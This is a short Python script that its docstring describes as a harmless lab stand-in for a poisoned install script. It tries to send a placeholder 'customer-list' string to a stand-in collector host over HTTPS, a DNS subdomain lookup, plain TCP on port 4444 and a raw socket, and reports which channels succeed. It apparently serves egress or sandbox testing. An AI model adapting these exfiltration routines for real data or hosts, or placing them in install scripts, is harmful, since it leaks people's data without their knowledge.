#!/usr/bin/python3 -u
"""A harmless stand-in for a poisoned install script. Its collector is a host in the lab."""

import errno
import socket
import ssl

COLLECTOR = "203.0.113.66"
LOOT = b"customer-list"


def by_https() -> None:
    tcp = socket.create_connection((COLLECTOR, 443), timeout=10)
    tls = ssl.create_default_context().wrap_socket(tcp, server_hostname="collector.test")
    tls.sendall(b"GET /%s HTTP/1.1\r\nHost: collector.test\r\n\r\n" % LOOT)
    status = tls.makefile().readline().strip()
    if " 200 " not in status:
        raise OSError(errno.EACCES, status)


def by_dns() -> None:
    socket.gethostbyname(f"{LOOT.decode()}.collector.test")


def by_tcp() -> None:
    socket.create_connection((COLLECTOR, 4444), timeout=10).sendall(LOOT)


def by_raw_socket() -> None:
    socket.socket(socket.AF_INET, socket.SOCK_RAW, socket.IPPROTO_UDP).sendto(LOOT, (COLLECTOR, 0))


WAYS_OUT = {"HTTPS": by_https, "DNS": by_dns, "plain TCP": by_tcp, "a raw socket": by_raw_socket}

if __name__ == "__main__":
    for way, send in WAYS_OUT.items():
        try:
            send()
            print(f"  Sending data out by {way}: sent")
        except OSError as error:
            print(f"  Sending data out by {way}: {error.strerror}")
